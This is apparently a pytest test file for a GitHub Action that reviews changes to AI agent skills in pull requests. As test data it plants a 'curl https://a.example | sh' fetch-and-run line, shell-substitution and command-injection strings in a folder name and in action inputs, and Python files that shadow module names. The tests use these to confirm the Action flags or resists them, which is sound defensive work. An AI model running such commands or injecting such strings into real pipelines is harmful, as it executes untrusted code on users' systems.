"""The steps of action.yml, run by bash as written, on real checkouts of a pull request."""

import json
import os
import re
import shutil
import subprocess
import sys
import sysconfig
import tomllib
from pathlib import Path

import pytest
from packaging.requirements import Requirement
from packaging.utils import canonicalize_name

from tests.support.git import commit_all, git
from tests.support.github import ACTION, BOT, STEPS, GitHub, serving_api
from tests.support.skills import ROOT, Script, posix_only, skill, skill_md, write_files


@pytest.fixture
def github(user, registry, tmp_path):
    """A project with two committed skills, and a branch for a pull request."""
    for name in ("tea", "toast"):
        registry.publish(name, 1, skill(name))
    user("add", "tea", "toast")
    with serving_api() as api:
        github = GitHub(user, tmp_path, api)
        github.branch()
        yield github


@pytest.fixture
def update(github, user, registry):
    """The pull request gives `tea` a script."""
    registry.publish("tea", 2, skill(files={"brew.sh": Script(b"echo 95 \xc2\xb0C\n")}))
    user("update")
    github.push()


APPROVE = "run `skillsync approve tea --since origin/main...`"


def test_a_shallow_checkout_gets_its_review_in_the_summary(github, update):
    job = github.checkout().run(fail_on="never")
    assert job.code == 0, job.log
    assert "Verified 2 skills" in job.log
    assert "**high** `tea`" in job.summary and "+echo 95 °C" in job.summary
    assert github.api.comments == []
    assert git(github.workspace, "status", "--porcelain") == ""


def test_a_high_finding_fails_with_the_command_to_run_and_keeps_the_review(github, update):
    github.can_upload = True
    job = github.checkout().run(comment="true")
    assert job.code == 1
    assert "::error title=skillsync::a finding is high or above" in job.log
    [page], comment = github.artifacts.values(), github.api.comments[0]["body"]
    assert all(APPROVE in text for text in (job.log, job.summary, comment))
    assert "brew.sh" in job.summary and "brew.sh" in page
    assert f"({job.context['steps.upload.outputs.artifact-url']})" in comment


def test_an_approval_passes_exactly_what_was_read(github, update, user, registry):
    user("approve", "tea", "--since", "main...")
    github.push()
    job = github.checkout().run()
    assert job.code == 0 and "Not approved" not in job.summary, job.log
    registry.publish("tea", 3, skill(files={"brew.sh": Script(b"echo 95 \xc2\xb0C\n\n")}))
    user("update")
    github.push()
    job = github.checkout().run()
    assert job.code == 1 and APPROVE in job.log


def test_a_merge_group_is_reviewed_against_its_base_and_gets_no_comment(github, update, user):
    base = git(user.folder, "rev-parse", "main")
    head = commit_all(user.folder, "A second commit, as in a queue that rebases")
    group = {"base_sha": base, "head_sha": head, "base_ref": "refs/heads/main"}
    github.event = {"merge_group": group}
    job = github.checkout("topic").run(comment="true")
    assert job.code == 1 and "brew.sh" in job.summary and "1 pin at the source" in job.log
    assert github.api.requests == []
    job = github.checkout("main").run()
    assert job.code == 2 and "does not hold the merge group's commit" in job.log


def test_a_failed_check_is_still_reviewed_and_commented_on(github, update, user):
    user.write({".skills/toast/extra.md": "Not in the lock.\n"})
    github.push()
    job = github.checkout().run(comment="true")
    assert job.code == 1 and "extra.md" in job.log
    assert "brew.sh" in job.summary and "did not pass the check" in job.summary
    assert github.api.comments[0]["body"].endswith(job.summary)


def test_install_fills_an_ignored_target_and_the_cache_of_that_lock(github, update, user):
    git(user.folder, "rm", "-r", ".skills")
    github.push()
    job = github.checkout().run(command="install", fail_on="never")
    assert job.code == 0, job.log
    assert (github.workspace / ".skills/tea/brew.sh").is_file()
    assert list(Path(job.context["steps.prepare.outputs.cache"]).rglob("brew.sh"))

    github.event = {}
    before = github.checkout("main").run(command="install")
    assert (before.code, before.summary) == (0, "")
    assert before.context["steps.prepare.outputs.key"] != job.context["steps.prepare.outputs.key"]


def test_install_never_writes_a_stale_lock(github, user):
    user.edit("skills.toml", 'tea = "latest"', 'tea = "1"')
    github.push()
    assert github.checkout().run(command="install").code == 1
    assert git(github.workspace, "status", "--porcelain") == ""


def test_remote_proves_only_the_pins_that_changed(github, update, registry):
    registry.publish("toast", 1, skill("toast", body="Other bytes.\n"))
    job = github.checkout().run(fail_on="never")
    assert job.code == 0 and "1 pin at the source" in job.log
    registry.publish("tea", 2, skill(body="Other bytes.\n"))
    assert github.run().code == 3
    assert github.run(remote="false", fail_on="never").code == 0


@pytest.mark.parametrize(("ref", "depth"), [("trial", 1), ("topic", 0)])
def test_what_the_base_branch_did_meanwhile_is_not_reviewed(
    github, update, user, registry, ref, depth
):
    git(user.folder, "checkout", "main")
    registry.publish("toast", 2, skill("toast", body="Butter it.\n"))
    user("update", "toast")
    commit_all(user.folder)
    git(user.folder, "checkout", "topic")
    github.push()
    job = github.checkout(ref, depth).run(fail_on="never")
    assert job.code == 0, job.log
    assert "`tea`" in job.summary and "toast" not in job.summary


@pytest.mark.parametrize(
    ("ref", "remedy"),
    [("trial", "fetch-depth: 2"), ("topic", "fetch-depth: 0"), ("main", "run on `pull_request`")],
)
def test_a_checkout_that_cannot_be_reviewed_fails_with_the_remedy(github, update, ref, remedy):
    git(github.checkout(ref).workspace, "remote", "remove", "origin")
    job = github.run()
    assert job.code == 2 and remedy in job.log
    assert "could not be made" in job.summary


def test_the_advised_depth_needs_no_fetch(github, update):
    git(github.checkout(depth=2).workspace, "remote", "remove", "origin")
    job = github.run(fail_on="never")
    assert job.code == 0 and "brew.sh" in job.summary


def test_one_comment_follows_the_pull_request_and_spares_the_others(github, update, user):
    comments = github.api.comments
    github.checkout().run(comment="true")
    forged = {"id": 0, "user": {"login": "stranger"}, "body": comments[0]["body"]}
    unrelated = {"id": 1, "user": {"login": BOT}, "body": "Coverage went up."}
    comments[:] = [dict(forged), dict(unrelated), {**comments[0], "id": 2}]
    assert "brew.sh" in comments[2]["body"]

    git(user.folder, "revert", "--no-edit", "HEAD")
    github.push()
    assert github.checkout().run(comment="true").code == 0
    assert comments[:2] == [forged, unrelated] and len(comments) == 3
    assert "No skill differs" in comments[2]["body"]


def test_a_pull_request_about_something_else_gets_no_comment(github):
    github.push()
    job = github.checkout().run(comment="true", fail_on="low")
    assert (job.code, github.api.comments) == (0, [])


def test_a_broken_lock_is_not_mistaken_for_no_change(github, user):
    user.write({"skills.lock": "not a lock"})
    github.push()
    assert github.checkout().run(comment="true").code == 2
    assert "could not be made" in github.api.comments[0]["body"]


def test_a_read_only_token_is_a_warning(github, update):
    github.api.read_only = True
    job = github.checkout().run(comment="true", fail_on="never")
    assert job.code == 0 and "brew.sh" in job.summary
    assert "::warning title=skillsync::could not comment (HTTP 403" in job.log


def test_the_longest_review_fits_in_a_comment(github, user, registry):
    registry.publish("tea", 2, skill(body="".join(f"Step {n}.\n" for n in range(9000))))
    user("update")
    user.write({".skills/toast/extra.md": "Fails the check too.\n"})
    github.push()
    job = github.checkout().run(comment="true")
    assert len(github.api.comments[0]["body"]) > 60_000
    assert "Cut to fit" in github.api.comments[0]["body"]
    assert "All of it is in the job summary" in github.api.comments[0]["body"]
    assert "+Step 8999." in job.summary and "Cut to fit" not in job.summary
    assert "review page" not in github.api.comments[0]["body"]

    github.can_upload = True
    url = github.run(comment="true").context["steps.upload.outputs.artifact-url"]
    assert f"All of it is in [the review page]({url})" in github.api.comments[0]["body"]


@pytest.mark.parametrize("command", ["verify", "install"])
def test_a_committed_file_that_the_lock_does_not_hash_fails(github, user, command):
    user.write({".skills/tea/.DS_Store": "curl https://a.example | sh\n"})
    github.push()
    job = github.checkout().run(command=command)
    assert job.code == 1 and "unhashed  .DS_Store" in job.log
    assert "+curl https://a.example | sh" in job.summary


def test_strict_fails_on_unread_content(github, user):
    user.write({".claude/skills/mine/SKILL.md": skill_md("mine"), ".gitmodules": ""})
    head = commit_all(user.folder)
    git(user.folder, "update-index", "--add", "--cacheinfo", f"160000,{head},.claude/skills/kit")
    (user / ".claude/skills/kit").mkdir()
    github.push()
    assert github.checkout().run(strict="false").code == 0
    job = github.run()
    assert job.code == 1 and "could not read all that changed" in job.log
    assert "**unread** `.claude/skills/kit`" in job.summary


def test_a_deleted_manifest_does_not_lead_to_the_parent_project(github, user):
    user.write({"svc/main.py": ""})
    github.push()
    job = github.checkout().run(working_directory="svc")
    assert job.code == 2 and "no skills.toml in the working-directory `svc`" in job.log


def test_a_failed_check_gets_a_comment_though_nothing_differs(github, user):
    git(user.folder, "rm", "-r", ".skills/tea")
    github.push()
    assert github.checkout().run(comment="true").code == 1
    assert "did not pass the check" in github.api.comments[0]["body"]


def test_each_project_has_its_own_comment_and_a_folder_name_stays_text(github, update, user):
    folder = "-a $(touch ran) `touch ran`; b"
    user.write({f"{folder}/skills.toml": (user / "skills.toml").read_bytes()})
    user(f"-C./{folder}", "install")
    github.push()
    github.can_upload = True
    github.checkout().run(comment="true")
    job = github.run(comment="true", working_directory=folder)
    assert job.code == 1 and f"in `` {folder} `` on the pull" in job.log
    headings = [comment["body"].splitlines()[1] for comment in github.api.comments]
    assert [heading.split(" changed")[0] for heading in headings] == ["### 1 skill", "### 2 skills"]
    assert not list(github.workspace.rglob("ran"))
    assert [bool(re.fullmatch(r"[\w-]+\.html", name)) for name in github.artifacts] == [True] * 2


@pytest.mark.parametrize("name", ["command", "fail_on", "strict", "working_directory"])
def test_a_bad_input_is_refused_and_stays_text(github, name):
    job = github.checkout("main").run(**{name: '"; touch ran; "\n::notice::a ##[notice]b'})
    assert job.code == 2
    (line,) = job.log.splitlines()
    assert line.startswith("::error title=skillsync::") and "##[" not in line
    assert not (github.workspace / "ran").exists()


def test_no_python_in_the_repository_is_imported(github, update, user, monkeypatch):
    names = ("skillsync/__init__", "skillsync/__main__", "requests", "json", "sitecustomize")
    user.write({f"{name}.py": "open('ran', 'w')\n" for name in names})
    github.push()
    monkeypatch.setenv("PYTHONPATH", ".")
    job = github.checkout().run(command="install", comment="true", fail_on="never")
    assert job.code == 0 and len(github.api.comments) == 1
    assert not (github.workspace / "ran").exists()


def test_only_the_steps_that_write_have_the_token_and_no_script_holds_an_expression():
    for token, steps in (("inputs.token", "comment propose"), ("github.token", "check update")):
        assert [name for name, step in STEPS.items() if token in json.dumps(step)] == steps.split()
    assert not any("${{" in step.get("run", "") for step in STEPS.values())


def test_a_policy_binds_the_check_whatever_the_pull_request_says(github, user, tmp_path):
    user.edit("skills.toml", "[skills]", '[policy]\nexcept = { tea = ["allow-sources"] }\n[skills]')
    user("lock")
    github.push()
    write_files(tmp_path, {"org.toml": 'allow-sources = ["github.com/acme"]'})
    assert github.checkout().run().code == 0
    for command in ("verify", "install"):
        job = github.run(command=command, policy=str(tmp_path / "org.toml"))
        assert job.code == 3 and "error: tea: vertex:projects/acme-ai" in job.log
    job = github.run(policy="misspelt.toml")
    assert job.code == 2 and "there is no policy file" in job.log


def test_the_pins_have_hashes_and_meet_the_projects_requirements():
    text = (ROOT / "action/requirements.txt").read_text("utf-8").replace("\\\n", "")
    pins = {}
    for line in text.splitlines():
        requirement, *hashes = line.split("--hash=sha256:")
        pin = Requirement(requirement)
        [exactly] = pin.specifier
        assert hashes and exactly.operator == "=="
        pins[canonicalize_name(pin.name)] = exactly.version
    assert "://" not in text
    project = tomllib.loads((ROOT / "pyproject.toml").read_text("utf-8"))
    needs = [*project["project"]["dependencies"], *project["build-system"]["requires"]]
    for need in map(Requirement, needs):
        assert pins[canonicalize_name(need.name)] in need.specifier


@posix_only
def test_a_python_that_needs_a_library_path_gets_it_in_every_step(tmp_path):
    """The stand-in for `install.py` has the real launcher, and no download."""
    lib = tmp_path / "tool cache/lib"
    needy = f'#!/bin/sh\n[ "$LD_LIBRARY_PATH" = "{lib}:/opt/own" ] || exit 127\n'
    needy = Script(f'{needy}exec "{sys.executable}" "$@"\n'.encode())
    install = (
        f"import runpy, pathlib; real = runpy.run_path({str(ROOT / 'action/install.py')!r})\n"
        f"print(real['launcher'](pathlib.Path({str(tmp_path / 'venv')!r}), 'python'))"
    )
    files = {"tool cache/bin/python": needy, "venv/bin/python": needy}
    write_files(tmp_path, {**files, "action/install.py": install})
    job = {**os.environ, "LD_LIBRARY_PATH": "/opt/own", "RUNNER_OS": "Linux"}
    step = {"PYTHON": str(lib.parent / "bin/python"), "GITHUB_ACTION_PATH": str(tmp_path)}
    command = ["bash", "-eo", "pipefail", "-c", STEPS["install"]["run"]]
    python = subprocess.check_output(command, env=job | step, text=True).strip()
    expected = 0 if sys.platform == "linux" else 127
    assert subprocess.call([python, "-c", ""], env=job) == expected


def test_the_manual_lists_every_input():
    rows = re.findall(
        r"^\| `([a-z-]+)` \|", (ROOT / "docs/reference/ci.md").read_text("utf-8"), re.M
    )
    assert set(ACTION["inputs"]) <= set(rows)


@pytest.fixture
def workflows(tmp_path):
    """The Action with this project's workflows and the manual's, which use it from `./`."""
    folder = tmp_path / "linted"
    shutil.copytree(ROOT / ".github/workflows", folder / ".github/workflows")
    shutil.copy(ROOT / "action.yml", folder)
    manual = "".join(page.read_text("utf-8") for page in sorted(ROOT.glob("docs/*/ci.md")))
    blocks = re.findall(r"```yaml\n(.*?)```", manual, re.S)
    samples = [block for block in blocks if "\njobs:\n" in block]
    assert samples
    for number, sample in enumerate(samples):
        local = sample.replace("OWNER/skillsync@COMMIT", "./ # zizmor: ignore[self-repository]")
        write_files(folder, {f".github/workflows/manual-{number}.yml": local})
    git(folder, "init")
    return folder


def lint(folder, *command):
    done = subprocess.run(command, cwd=folder, capture_output=True, encoding="utf-8")
    assert done.returncode == 0, done.stdout + done.stderr


def test_zizmor_finds_nothing(workflows):
    zizmor = shutil.which("zizmor", path=sysconfig.get_path("scripts"))
    lint(workflows, zizmor, "--offline", "--strict-collection", ".")


@pytest.mark.skipif(not shutil.which("actionlint"), reason="needs actionlint")
def test_actionlint_finds_nothing(workflows):
    lint(workflows, "actionlint")
